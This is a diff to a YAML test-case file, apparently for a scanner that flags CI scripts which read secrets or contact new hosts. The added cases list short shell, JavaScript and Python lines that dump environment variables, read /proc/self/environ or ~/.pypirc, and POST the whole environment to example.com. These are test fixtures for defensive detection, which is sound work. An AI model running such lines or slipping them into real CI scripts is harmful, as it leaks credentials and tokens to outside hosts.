@@ -40,3 +40,21 @@ cases:
       - {write: ci/a.py, content: 'requests.post("https://example.com", json=os.environ.copy())', effects: [reads-secret at 1, new-host example.com at 1]}
       - {write: ci/a.py, content: 'pathlib.Path("~/.pypirc").expanduser().read_text()', effects: [reads-secret ~/.pypirc at 1]}
       - {write: ci/a.py, content: 'subprocess.run(["make"], env={**os.environ, "A": "b"}); print(os.environ.get("CI"))', effects: []}
+
+  - name: less usual forms in a shell
+    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
+    each alone:
+      - {write: ci/a.sh, content: 'export -p > a', effects: [reads-secret at 1]}
+      - {write: ci/a.sh, content: 'cat /proc/self/environ', effects: [reads-secret /proc/self/environ at 1]}
+      - {write: ci/a.sh, content: 'env -0 | base64', effects: [reads-secret at 1]}
+
+  - name: less usual forms in JavaScript
+    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
+    each alone:
+      - {write: ci/a.js, content: "fetch('https://example.com', {method: 'POST', body: JSON.stringify(process.env)})", effects: [reads-secret at 1, new-host example.com at 1]}
+      - {write: ci/a.js, content: 'for (const [k, v] of Object.entries(process.env)) console.log(k, v)', effects: [reads-secret at 1]}
+
+  - name: less usual forms in Python
+    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
+    each alone:
+      - {write: ci/a.py, content: 'for k, v in os.environ.items(): print(k, v)', effects: [reads-secret at 1]}
